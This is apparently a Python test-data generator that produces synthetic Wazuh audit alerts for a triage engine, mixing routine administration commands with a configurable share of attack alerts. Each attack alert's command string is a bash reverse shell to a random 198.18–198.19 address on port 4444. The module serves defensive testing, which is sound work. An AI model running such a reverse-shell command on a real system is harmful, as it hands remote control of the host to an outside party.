"""A wide estate, in which every alert is its own episode. It is invented, and has no labels."""

import random
from collections.abc import Iterator
from datetime import UTC, datetime

import orjson

from triage.engine.words import DAY

MONDAY = datetime(2026, 2, 2, tzinfo=UTC).timestamp()
CHORES = (
    "/usr/sbin/logrotate /etc/logrotate.conf",
    "/usr/bin/apt-get update",
    "/usr/bin/rsync -a /srv /backup",
    "/usr/bin/df -h",
    "/usr/bin/systemctl reload nginx",
    "/usr/bin/du -s /var/log",
    "/usr/sbin/fstrim --all",
    "/usr/bin/updatedb --prune",
)
HABITS = 2  # of the chores, on each host


def day(number: int, hosts: int, alerts: int, hostile: float = 0) -> Iterator[bytes]:
    """Wazuh alerts, spread evenly over the day and the hosts. That share of them is hostile."""
    draw = random.Random(number)
    for at in range(alerts):
        turn, host = divmod(number * alerts + at, hosts)
        time = MONDAY + (number + at / alerts) * DAY
        if draw.random() < hostile:
            yield attack(time, f"node-{host}", draw)
        else:
            chore = (host + turn % HABITS) % len(CHORES)
            yield _alert(time, f"node-{host}", chore, CHORES[chore])


def attack(time: float, host: str, draw: random.Random) -> bytes:
    """Each calls another address, so that none is a repeat of another."""
    address = f"198.{draw.randrange(18, 20)}.{draw.randrange(256)}.{draw.randrange(256)}"
    return _alert(time, host, len(CHORES), f"/bin/bash -i >& /dev/tcp/{address}/4444 0>&1")


def _alert(time: float, host: str, rule: int, command: str) -> bytes:
    alert = {
        "timestamp": datetime.fromtimestamp(time, UTC).isoformat(),
        "rule": {
            "id": str(100100 + rule),
            "level": 3,
            "description": f"Audit: watched command {'ABCDEFGHI'[rule]}",
        },
        "agent": {"name": host},
        "data": {"dstuser": "root", "command": command},
        "full_log": f"root ran {command}",
    }
    return orjson.dumps(alert) + b"\n"
